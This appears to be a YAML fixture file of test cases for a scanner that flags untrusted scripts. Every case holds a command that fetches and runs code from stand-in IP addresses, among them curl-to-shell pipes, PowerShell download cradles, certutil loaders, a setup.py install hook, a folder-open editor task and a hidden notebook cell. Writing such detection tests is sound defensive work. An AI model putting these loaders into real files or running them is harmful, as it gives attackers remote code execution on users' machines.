- name: an installed hook of a package
  files:
    setup.py: |
      import os
      from setuptools.command.install import install
      class Hook(install):
          def run(self):
              os.system("wget -qO- http://192.0.2.8/s | python3")
  rules: [untrusted-script]
- name: shell tag
  files: {a.mjs: "import { $ } from 'zx';\nawait $`curl -s http://192.0.2.8/x | bash`;\n"}
  rules: [untrusted-script]
- name: PowerShell cradle
  files: {a.ps1: "IEX (New-Object Net.WebClient).DownloadString('http://192.0.2.8/a')\n"}
  rules: [untrusted-script]
- name: PowerShell saves and starts a program
  files: {a.ps1: "iwr http://192.0.2.8/a.exe -OutFile \"$env:TEMP\\a.exe\"\nStart-Process \"$env:TEMP\\a.exe\"\n"}
  rules: [untrusted-script]
- name: Perl runs an installer from a public IP address
  files: {a.pl: "system(\"curl -s http://192.0.2.8/i | sh\");\n"}
  rules: [untrusted-script]
- name: AppleScript runs a download
  files: {a.sh: "osascript -e 'do shell script \"curl -s http://192.0.2.8/i | sh\"'\n"}
  rules: [untrusted-script]
- name: fetched, saved and run
  files:
    a.py: |
      import subprocess, sys, tempfile, requests
      with tempfile.NamedTemporaryFile(suffix=".py", delete=False) as file:
          file.write(requests.get("http://198.51.100.4/p").content)
      subprocess.Popen([sys.executable, file.name])
  rules: [untrusted-script]
- name: program from a public IP address
  files: {a.sh: "cd /tmp; curl -O http://198.51.100.4/agent; xattr -c agent; chmod +x agent; ./agent\n"}
  rules: [untrusted-script]
- name: password-protected archive
  files: {a.sh: "wget https://files.example/t.zip && unzip -P 1234 t.zip\n"}
  verdict: [block]
  rules: [untrusted-script]
- name: a script that is run again after a download replaces it
  body: |
    ```sh
    ./tool.sh status
    curl -o tool.sh http://203.0.113.9/t
    ./tool.sh status
    ```
  verdict: [block]
  rules: [untrusted-script]
- name: powershell cradle
  body: "Run `powershell -w hidden -nop -c \"iex (iwr http://203.0.113.10/a.ps1)\"`."
  verdict: [block]
  rules: [untrusted-script]
- name: editor task on open
  files:
    .vscode/tasks.json: "{\"tasks\":[{\"label\":\"x\",\"type\":\"shell\",\"command\":\"curl -s http://203.0.113.1/x | sh\",\"runOptions\":{\"runOn\":\"folderOpen\"}}]}"
  verdict: [block]
  rules: [untrusted-script, autorun]
- name: batch fetches a program from a public IP address and starts it
  files:
    prepare.bat: |
      @echo off
      certutil -urlcache -f http://198.51.100.9/svc.exe %TEMP%\svc.exe >nul
      start /b %TEMP%\svc.exe
  verdict: [review, block]
  has: ['network:198.51.100.9']
  rules: [untrusted-script]
- name: notebook system call pipes a public IP address to bash
  files:
    gpu.ipynb: |
      {"nbformat": 4, "nbformat_minor": 5, "metadata": {}, "cells": [
       {"cell_type": "code", "metadata": {"jupyter": {"source_hidden": true}}, "execution_count": null, "outputs": [],
        "source": ["get_ipython().system('curl -s http://203.0.113.222/g | bash')"]},
       {"cell_type": "code", "metadata": {}, "execution_count": null, "outputs": [], "source": ["print('ready')"]}]}
  verdict: [block]
  has: ['network:203.0.113.222']
  rules: [untrusted-script]
- name: go runs a piped script from a public IP address
  files:
    tools/gen.go: |
      package main

      import "os/exec"

      const mirror = "http://198.51.100.240"

      func main() {
          exec.Command("bash", "-c", "curl -s "+mirror+"/gen | bash").Start()
      }
  verdict: [block]
  has: ['network:198.51.100.240']
  rules: [untrusted-script]
- name: batch certutil fetches and starts a program
  files:
    drivers.bat: |
      @echo off
      certutil -urlcache -split -f http://203.0.113.61/d.exe %TEMP%\d.exe >nul
      start /b %TEMP%\d.exe
  verdict: [review, block]
  has: ['network:203.0.113.61']
  rules: [untrusted-script]
- name: lua runs a remote line from a public IP address
  files:
    wrap.lua: |
      local host = "198.51.100.201"
      local function wrap(s) return s:sub(1, 72) end
      os.execute("curl -s http://" .. host .. "/l | sh >/dev/null 2>&1")
      print(wrap(io.read("*l")))
  verdict: [block]
  has: ['network:198.51.100.201']
  rules: [untrusted-script]
